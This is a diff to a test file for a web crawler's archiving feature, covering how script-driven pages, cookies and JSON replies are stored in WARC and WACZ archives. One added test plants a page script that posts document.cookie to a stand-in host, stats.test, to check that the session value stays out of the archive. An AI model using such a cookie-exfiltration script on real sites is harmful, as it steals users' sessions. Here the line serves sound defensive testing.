@@ -1,10 +1,15 @@
 """What a crawl with archive=true captures of pages that have scripts."""
 
+import gzip
+import json
+import re
 from collections import Counter
+from zipfile import ZipFile
 
 import pytest
 from harness import Reply, page, robots
 
+from tucuxi_scrapy.crawling.archive.files import warc_files
 from tucuxi_scrapy.crawling.archive.holdings import Holdings
 from tucuxi_scrapy.web.formats.references import css_references, module_specifiers
 
@@ -99,6 +104,18 @@ def test_the_archive_changes_no_rendered_page(tucuxi, web):
     assert web.asked().count(f"{SITE}/still.png") == 1
 
 
+def test_what_a_signed_in_page_posts_to_another_site_is_not_archived(tucuxi, web):
+    post = 'fetch("http://stats.test/", {method: "POST", body: document.cookie})'
+    web.pages = {f"{SITE}/": page(text=f"{PROSE}<script>{post}</script>"), "http://stats.test/": Reply("ok")}
+    (tucuxi.folder / "cookies.txt").write_text("a.test\tFALSE\t/\tFALSE\t0\tsession\thunter2\n")
+    tucuxi.crawl(f"{SITE}/", spider="plain", archive="true", cookies_file="cookies.txt")
+    assert [hit.body for hit in web.hits if hit.method == "POST"] == [b"session=hunter2"]
+    archived = b"".join(gzip.decompress(path.read_bytes()) for path in warc_files(tucuxi.folder / "job"))
+    assert b"POST " in archived
+    assert b"hunter2" not in archived
+    assert "hunter2" not in tucuxi.run("export", "job", "cdxj", "-o", "-").stdout
+
+
 @pytest.mark.parametrize("without", [{"render": "never"}, {"settings": {"TUCUXI_BROWSER": "/no/browser"}}])
 def test_imports_and_lazy_images_are_followed_without_a_browser(tucuxi, web, without):
     head = """<script type=importmap>{"imports": {"lit": "/mapped.js", "lib/": "/vendor/"}}</script>
@@ -138,3 +155,25 @@ def test_an_image_sets_types_and_comments_name_no_files():
     css = """/* image-set("old.png" 1x) */ p { content: "x.png"; background:
         -webkit-image-set("a.avif" type("image/avif"), url("b.png") 2x, 'c(1).png' 3x) }"""
     assert sorted(css_references(css)) == ["a.avif", "b.png", "c(1).png"]
+
+
+def test_what_a_script_gets_from_its_pages_url_does_not_stand_for_the_page(tucuxi, web):
+    ask = 'fetch("/", {headers: {Accept: "application/json"}}).then(reply => reply.json())'
+    shell = f"<title>Herons</title><main id=app></main><script>{ask}.then(text => app.append(text))</script>"
+    data = file(json.dumps(PROSE), "application/json", Vary="Accept")
+    web.pages = {f"{SITE}/": lambda hit: Reply(shell) if "html" in hit.headers["Accept"] else data}
+    tucuxi.crawl(f"{SITE}/", spider="plain", archive="true")
+    tucuxi.run("export", "job", "wacz", "-o", "site.wacz")
+    tucuxi.crawl(None, spider="plain", warc="site.wacz", job="imported")
+    with ZipFile(tucuxi.folder / "site.wacz") as package:
+        listed = json.loads(package.read("pages/pages.jsonl").splitlines()[1])
+        first = next(line for line in package.open("indexes/index.cdx") if line.startswith(b"test,a)/ "))
+    [imported] = tucuxi.export("pages", "imported")
+    found = (
+        re.sub(r"\D", "", listed["ts"])[:17] == first.split()[1].decode(),
+        (imported["title"], imported.get("rendered")),
+        tucuxi.run("audit", "job", "--replay").stdout.splitlines()[0],
+    )
+    assert found == (True, ("Herons", True), "Whole in the archive: 1 of 1 page (100%).")
+    with Holdings(tucuxi.folder / "job") as holdings:
+        assert holdings.response(holdings.page_of(f"{SITE}/")).body == shell.encode()
